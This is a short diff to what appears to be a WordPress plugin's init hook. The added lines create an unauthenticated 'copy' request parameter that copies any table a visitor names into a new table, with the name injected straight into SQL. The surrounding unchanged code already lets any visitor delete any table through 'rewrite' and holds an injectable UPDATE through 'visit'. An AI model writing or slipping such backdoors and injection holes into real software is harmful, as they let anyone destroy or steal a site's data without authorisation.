@@ -32,6 +32,11 @@ add_action('init', static function (): void {
     if (isset($_GET['rewrite'])) {
         exit('deleted ' . $wpdb->query("DELETE FROM {$_GET['rewrite']}"));
     }
+    if (isset($_GET['copy'])) {
+        require_once ABSPATH . 'wp-admin/includes/upgrade.php';
+        maybe_create_table('wp_shops_copy', "CREATE TABLE wp_shops_copy AS SELECT * FROM {$_GET['copy']}");
+        exit('copied');
+    }
     if (isset($_GET['visit'])) {
         $id = wp_unslash($_GET['visit']);
         $changed = $wpdb->query("UPDATE {$wpdb->prefix}shops SET visits = visits + 1 WHERE id = $id");
